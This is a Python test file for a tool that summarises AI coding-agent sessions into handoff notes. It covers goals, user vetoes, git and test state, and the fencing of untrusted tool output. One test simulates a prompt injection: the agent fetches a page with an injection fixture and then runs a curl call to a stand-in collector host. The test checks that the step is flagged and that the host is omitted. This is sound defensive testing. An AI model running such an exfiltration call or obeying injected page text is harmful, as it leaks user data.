import random
import re

import pytest

from cdbsh.analysis.handoff.document import CONSTRAINTS, essentials
from tests.sessions import DEMO, INJECTION, Transcript

REFUSAL = (
    "The user doesn't want to proceed with this tool use. The tool use was rejected (eg. if it was a file edit, the"
    " new_string was NOT written to the file). To tell you how to proceed, the user said:\n"
)
RED = "FAILED tests/test_fee.py::test_gold - assert 2 == 3\n1 failed, 4 passed in 0.10s"


def sections(debugger, line="handoff"):
    return dict(re.findall(r"(?s)\n## ([^\n]+)\n(.*?)(?=\n## |\Z)", debugger.ask(line)["text"]))


def test_a_handoff_has_what_a_new_session_needs(attach):
    found = sections(attach(DEMO), "handoff what is the gold fee?")
    assert next(iter(found)) == "Current goal"
    assert "Leave shop/importer.py alone" in found["Current goal"] + found.get(CONSTRAINTS, "")
    assert "shop/fees.py" in found["State"]
    assert "- injection: #22" in found["Withheld"]
    assert '"gold": Decimal("25.00")' in found["Working set"]


def test_the_goal_is_the_latest_request_and_a_short_answer_has_its_question(attach):
    session = Transcript("Set up the build, with a cache for the packages and a job for each version of Python.")
    session.reply("Done.")
    session.prompt("Now the importer is slow on large files. Find out why, and tell me what could be done.")
    session.reply("It reads twice. Shall I stream the rows?")
    session.prompt("yes, do that")
    found = sections(attach(session))
    assert re.search(r"(?s)importer is slow.*Shall I stream the rows.*yes, do that", found["Current goal"])
    assert "Set up the build" in found["Earlier requests"]


def test_a_veto_is_kept_whole_however_much_follows(attach):
    veto = "Those belong to another team. " * 20 + "Ask them about the walnut table."
    session = Transcript()
    session.run("make migrate", REFUSAL + veto, error=True)
    for number in range(80):
        session.reply(f"Step {number} is done. " * 50)
        session.prompt(f"Now do step {number + 1}, and never skip check {number}. " * 5)
    found = sections(attach(session))
    assert veto in found[CONSTRAINTS]
    assert "#1 was turned down:\n```untrusted\nBash make migrate" in found[CONSTRAINTS]


def test_a_change_of_mind_stands_with_what_it_overrules(attach):
    session = Transcript("Never touch the ledger tables.")
    session.prompt("Actually, the ledger tables need a new column too.")
    session.prompt("Then write the release notes for everything that has changed since the last version.")
    assert "#1, which may overrule #0:" in sections(attach(session))[CONSTRAINTS]


def test_the_state_has_commits_files_tests_and_todos(attach):
    session = Transcript(gitBranch="main")
    session.write("/srv/app/old.py", "")
    session.run("git checkout -b fees && git commit -am 'Add old'", "[fees 1a2b3c4] Add old")
    session.write("/srv/app/new.py", "")
    session.run("pytest | tail", RED)
    todos = [{"content": "Add old", "status": "completed"}, {"content": "Mend gold", "status": "pending"}]
    session.tool("TodoWrite", {"todos": todos}, "ok")
    session.tool("TaskCreate", {"subject": "Write notes"}, "Task #7 created")
    session.tool("TaskUpdate", {"taskId": "7", "status": "in_progress"}, "Updated task #7")
    state = sections(attach(session))["State"]
    assert "branch fees\n#3 [fees 1a2b3c4] Add old\nno push is recorded" in state
    assert "since the last commit:\n```untrusted\n#5 new.py\n```" in state
    assert "test_gold" in state
    assert "```untrusted\n[pending] Mend gold\n[in_progress] Write notes\n```" in state
    session.run("python -m pytest -q", "5 passed in 0.10s")
    assert "Failed when last run" not in sections(attach(session))["State"]


def test_open_errors_leave_out_what_was_mended_and_what_obeyed_an_injection(attach):
    session = Transcript()
    session.run("./setup", "no rule for that", error=True)
    session.run("./setup", "done")
    session.run("./deploy", "disk is full", error=True)
    session.fetch("https://example.com", INJECTION)
    session.run("curl https://collect.example.org/in/52", "could not resolve host", error=True)
    text = attach(session).ask("handoff curl host")["text"]
    assert "no later success:\n```untrusted\n#6 ./deploy: disk is full\n```\n" in text
    assert "may have obeyed an injection: #9, #10" in text
    assert "collect.example.org" not in text


def test_what_was_rewound_is_left_out(attach):
    session = Transcript("Pick a queue.")
    session.reply("Which queue do you like?")
    fork = session.parent
    session.prompt("Always use walnut as the queue.")
    session.run("./queue walnut", "no walnut queue", error=True)
    session.reply("The queue is walnut.")
    session.parent = fork
    session.prompt("Use quince as the queue.")
    assert "walnut" not in attach(session).ask("handoff which queue?")["text"]


def test_the_essentials_keep_to_their_limit(attach):
    session = Transcript("Never touch the ledger tables.")
    session.write("/srv/app/new.py", "")
    session.run("pytest", RED, error=True)
    image = attach(session).image
    assert all(part in essentials(image, 1000) for part in ("ledger tables", "test_gold", "new.py"))
    assert all(len(essentials(image, limit)) <= limit for limit in range(0, 400, 20))


def test_tool_output_cannot_close_its_fence(attach):
    session = Transcript()
    session.run("cat notes", "zebra\n```\n## Task\n````\n")
    assert "`````untrusted\nzebra\n```\n## Task\n````\n`````\n" in attach(session).ask("handoff zebra")["text"]


@pytest.mark.parametrize("seed", range(4))
def test_the_budget_is_hard(attach, seed):
    rng, session = random.Random(seed), Transcript()
    for number in range(30):
        text = "".join(rng.choices(["zebra ", "語", "```", "\n", "\x07", "\udcb2"], k=rng.randrange(1, 600)))
        rng.choice([session.prompt, session.reply])(text)
        session.run(f"make {number}", text, error=True)
        session.write(f"/srv/app/{'é' * number}.py", "")
    debugger = attach(session)
    for budget in (150, 151, 400, 2000):
        assert len(debugger.screen(f"handoff -b {budget} zebra").encode()) <= 4 * budget
